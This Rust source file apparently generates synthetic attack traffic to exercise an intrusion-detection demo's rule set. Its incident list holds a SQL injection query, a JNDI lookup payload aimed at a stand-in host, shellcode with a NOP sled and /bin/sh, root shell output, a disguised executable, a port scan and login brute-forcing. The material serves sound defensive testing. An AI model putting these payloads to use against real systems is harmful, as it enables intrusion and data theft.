//! The demo's rules, and incidents that fire them.

use std::net::{IpAddr, Ipv4Addr};

use rand::Rng;
use weir_wire::Direction::{ToClient, ToServer};
use weir_wire::Tcp;
use weir_wire::build::Datagram;

use crate::flow::{self, Connection, Ends, Script};
use crate::protocol::dns;
use crate::protocol::http::{BROWSER, Message};
use crate::{Random, ordinary, text};

pub const RULES: &str = include_str!("../../deploy/demo/demo.rules");

/// How many alerts one round of incidents raises under [`RULES`].
pub const ALERTS_PER_ROUND: u64 = 14;

const HOST: &str = "www.demo.example";
const RESOLVER: IpAddr = IpAddr::V4(Ipv4Addr::new(192, 0, 2, 53));
const MONITOR: IpAddr = IpAddr::V4(Ipv4Addr::new(192, 0, 2, 10));

pub(crate) const INCIDENTS: [fn(&mut Scene<'_>) -> Script; 11] = [
    |scene| scene.visit(0, get("/items?id=7%20UNION%20ALL%20SELECT%20name%20FROM%20users")),
    |scene| scene.visit(0, get("/").with("User-Agent", "${jndi:ldap://command.invalid/a}")),
    mining_page,
    |scene| ordinary::lookup(scene.outbound(53), "a7f3.command.invalid", scene.random),
    |scene| ordinary::secure(scene.outbound(443), "login.phishing.invalid", scene.random),
    root_shell,
    fragmented_shellcode,
    disguised_executable,
    probe_then_visit,
    password_guessing,
    large_pings,
];

/// The hosts of one incident. Each has its own stranger, so that no threshold reaches from one to the next.
pub(crate) struct Scene<'a> {
    stranger: IpAddr,
    local: u32,
    random: &'a mut Random,
}

impl<'a> Scene<'a> {
    pub fn new(number: u32, random: &'a mut Random) -> Self {
        Self { stranger: flow::outside(10_000 + number), local: text::skewed(40, random), random }
    }

    fn outbound(&mut self, port: u16) -> Ends {
        Ends::new(flow::inside(self.local), self.stranger, port, self.random)
    }

    /// To the `nth` of several local hosts: their flows land on different sensors.
    fn inbound(&mut self, nth: u32, port: u16) -> Ends {
        Ends::new(self.stranger, flow::inside(self.local + nth), port, self.random)
    }

    fn visit(&mut self, nth: u32, request: Message) -> Script {
        let response = Message::response("403", "Forbidden").with_body("Forbidden\n");
        flow::dialogue(self.inbound(nth, 80), &[request.bytes(), response.bytes()], self.random)
    }

    fn look_up_stranger(&mut self) -> Script {
        let IpAddr::V4(address) = self.stranger else { return Script::new() };
        let ends = Ends::new(flow::inside(self.local), RESOLVER, 53, self.random);
        let query = dns::query(self.random.random(), HOST.as_bytes()).expect("the name fits DNS");
        let answer = dns::answer(&query, address);
        vec![ends.udp(ToServer, &query).frame(), ends.udp(ToClient, &answer).frame()]
    }

    fn download(&mut self, target: &str, response: Message) -> Script {
        flow::dialogue(self.outbound(80), &[get(target).bytes(), response.bytes()], self.random)
    }
}

fn get(target: &str) -> Message {
    Message::request("GET", target, HOST).with("User-Agent", BROWSER)
}

fn mining_page(scene: &mut Scene<'_>) -> Script {
    let page = [
        &b"<script>new DemoMiner(\"pool.invalid\").start()</script>"[..],
        &text::html(9000, scene.random),
    ];
    scene.download(
        "/games/",
        Message::response("200", "OK")
            .with("Content-Type", "text/html")
            .with_packed_body(&page.concat()),
    )
}

fn root_shell(scene: &mut Scene<'_>) -> Script {
    let mut connection = Connection::open(scene.outbound(4444), scene.random);
    connection.send(ToClient, b"id\n");
    let [first, second] = [&b"uid=0(root) gi"[..], b"d=0(root) groups=0(root)\n"]
        .map(|half| connection.segment(ToServer, Tcp::PSH | Tcp::ACK, half).frame());
    connection.frames.extend([second, first]);
    connection.push(ToClient, Tcp::ACK, &[]);
    connection.close()
}

fn fragmented_shellcode(scene: &mut Scene<'_>) -> Script {
    let payload = [&[b'A'; 500][..], &[0x90; 8], b"/bin/sh", &[0; 600]].concat();
    let mut fragments =
        scene.inbound(0, 5555).udp(ToServer, &payload).id(scene.random.random()).fragments(512);
    fragments.reverse();
    fragments
}

fn disguised_executable(scene: &mut Scene<'_>) -> Script {
    let executable = [
        b"MZ",
        &[0; 58][..],
        &[128, 0, 0, 0],
        &[0; 64],
        b"PE\0\0",
        &text::noise(900, scene.random),
    ];
    let response = Message::response("200", "OK").with("Content-Type", "image/png");
    [scene.look_up_stranger(), scene.download("/logo.png", response.with_body(executable.concat()))]
        .concat()
}

fn probe_then_visit(scene: &mut Scene<'_>) -> Script {
    let mut frames = Script::new();
    for nth in 0..12 {
        let ends = scene.inbound(nth, 22);
        frames.push(
            Datagram::tcp(ends.client, ends.server, Tcp::SYN, scene.random.random(), 0, &[])
                .frame(),
        );
    }
    [frames, scene.visit(12, get("/admin/"))].concat()
}

fn password_guessing(scene: &mut Scene<'_>) -> Script {
    let guess = |nth| {
        Message::request("POST", "/login", HOST).with_body(format!("user=admin&password={nth}"))
    };
    (0..8).flat_map(|nth| scene.visit(nth, guess(nth))).collect()
}

fn large_pings(scene: &mut Scene<'_>) -> Script {
    let ping = |source| {
        Datagram::icmp(source, flow::inside(scene.local), 8, 0, 0x0001_0001, &[b'p'; 1200]).frame()
    };
    vec![ping(scene.stranger), ping(MONITOR)]
}
